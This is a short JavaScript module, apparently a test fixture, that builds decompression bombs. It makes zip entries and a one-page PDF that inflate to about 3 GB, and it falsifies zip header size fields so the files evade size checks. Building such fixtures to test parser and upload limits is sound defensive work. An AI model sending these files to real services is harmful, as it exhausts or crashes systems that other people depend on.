/** Small files that unpack to gigabytes, made without unpacking them. */
import { constants, deflateRawSync } from "node:zlib";
import { unzipSync, zipSync } from "fflate";

const MB = 1024 * 1024;

/** Raw deflate of `start`, and then of `filler` over and over. A block that was flushed in full can be repeated. */
function deflated({ start = "", filler, megabytes }) {
  const block = (text) => deflateRawSync(text, { finishFlush: constants.Z_FULL_FLUSH });
  const blocks = Array(megabytes).fill(block(filler.repeat(Math.floor(MB / filler.length))));
  return Buffer.concat([block(start), ...blocks, deflateRawSync("")]);
}

/** `zip` with one part replaced by 3 GB, of which its headers admit to `declared` bytes. */
export function withBomb(zip, { part, start = "", filler = "a", declared = 3000 * MB }) {
  const { [part]: _, ...others } = unzipSync(zip);
  const bytes = zipSync({ [part]: [deflated({ start, filler, megabytes: 3000 }), { level: 0 }], ...others });
  const view = new DataView(bytes.buffer);
  // The first part's own header, and its entry in the directory: the method, and 14 bytes on, the size.
  for (const method of [8, view.getUint32(bytes.length - 6, true) + 10]) {
    view.setUint16(method, 8, true);
    view.setUint32(method + 14, declared, true);
  }
  return bytes;
}

/** A PDF whose one page draws `filler` for 3 GB. */
export function pdfBomb(filler) {
  const stream = Buffer.concat([Buffer.of(0x78, 0x9c), deflated({ filler, megabytes: 3000 })]);
  const head =
    "%PDF-1.4\n1 0 obj<</Type/Catalog/Pages 2 0 R>>endobj\n2 0 obj<</Type/Pages/Kids[3 0 R]/Count 1>>endobj\n" +
    "3 0 obj<</Type/Page/Parent 2 0 R/MediaBox[0 0 612 792]/Contents 4 0 R>>endobj\n" +
    `4 0 obj<</Filter/FlateDecode/Length ${stream.length}>>stream\n`;
  return Buffer.concat([Buffer.from(head), stream, Buffer.from("\nendstream endobj\ntrailer<</Root 1 0 R>>\n%%EOF")]);
}
